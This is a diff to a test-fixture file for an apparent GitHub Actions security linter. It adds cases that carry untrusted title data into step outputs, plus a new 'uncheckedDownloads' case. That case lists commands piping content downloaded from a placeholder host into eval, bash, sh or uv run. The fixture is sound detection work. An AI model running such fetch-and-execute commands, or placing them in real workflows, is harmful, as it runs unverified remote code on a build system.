@@ -77,6 +77,9 @@ what a script hands on:
     - '      run: echo "::set-output name=t::$TITLE"'
     - '      run: echo "t=${GITHUB_HEAD_REF:-main}" >> $GITHUB_OUTPUT'
     - '      run: echo "t=$(echo $TITLE | tr / -)" >> $GITHUB_OUTPUT'
+    - '      run: echo "t=$(date)-$(echo $TITLE) ${#TITLE}" >> $GITHUB_OUTPUT'
+    - '      run: IFS=/ read -r A B <<< "$TITLE"; echo "t=$B" >> $GITHUB_OUTPUT'
+    - '      run: if [[ $TITLE =~ ^v(.*) ]]; then echo "t=${BASH_REMATCH[1]}" >> $GITHUB_OUTPUT; fi'
     - '      run: V=$(git describe || echo "$TITLE"); echo "t=$V" >> $GITHUB_OUTPUT'
     - '      run: V=$(test -n "$A" && echo "$TITLE"); echo "t=$V" >> $GITHUB_OUTPUT'
     - '      run: V=$(if test -n "$A"; then echo 1; else echo "$TITLE"; fi); echo "t=$V" >> $GITHUB_OUTPUT'
@@ -100,6 +103,8 @@ what a script hands on:
     - '      run: echo "t=$(echo $TITLE | grep -Eo "v[1-9]+")" >> $GITHUB_OUTPUT'
     - '      run: echo u=$TITLE >> $GITHUB_OUTPUT; echo t=1 >> $GITHUB_OUTPUT'
     - "      uses: actions/github-script@v7\n      with: {script: \"core.setOutput('t', comment.body.split(' ').length)\"}"
+    - '      run: echo "t=${#TITLE}" >> $GITHUB_OUTPUT'
+    - '      run: if [[ $TITLE =~ ^v([0-9.]+) ]]; then echo "t=${BASH_REMATCH[1]}" >> $GITHUB_OUTPUT; fi'
     - '      run: echo "t=$(echo $TITLE | sha1sum)" >> $GITHUB_OUTPUT'
     - '      run: V=$(echo "$TITLE" | grep -q fix && echo true || echo false); echo "t=$V" >> $GITHUB_OUTPUT'
     - '      run: echo "t=$(git log -1 --pretty=%H)" >> $GITHUB_OUTPUT'
@@ -413,6 +418,19 @@ a workflow that nothing calls, beside a product:
   file: README.md
   holds: [Call say.yml from your own workflow.]
   fails: [A shop.]
+
+a download on its way to a shell:
+  signal: uncheckedDownloads
+  holds:
+    - s=$(curl -s https://a.example/get); eval "$s"
+    - s=$(curl -s https://a.example/get); bash -c "$s"
+    - s=$(curl -s https://a.example/get); echo "$s" | sh
+    - curl -s https://a.example/get | base64 -d | sh
+    - uv run https://a.example/get.py
+  fails:
+    - v=$(curl -s https://a.example/version); sh "$BUILD" "$v"
+    - v=$(curl -s https://a.example/version); v=$OTHER; eval "$v"
+    - v=$(curl -s https://a.example/version | jq -r .tag); eval "$v"
 
 sources that are compiled, and tasks that may not be meant:
   signal: uncheckedDownloads
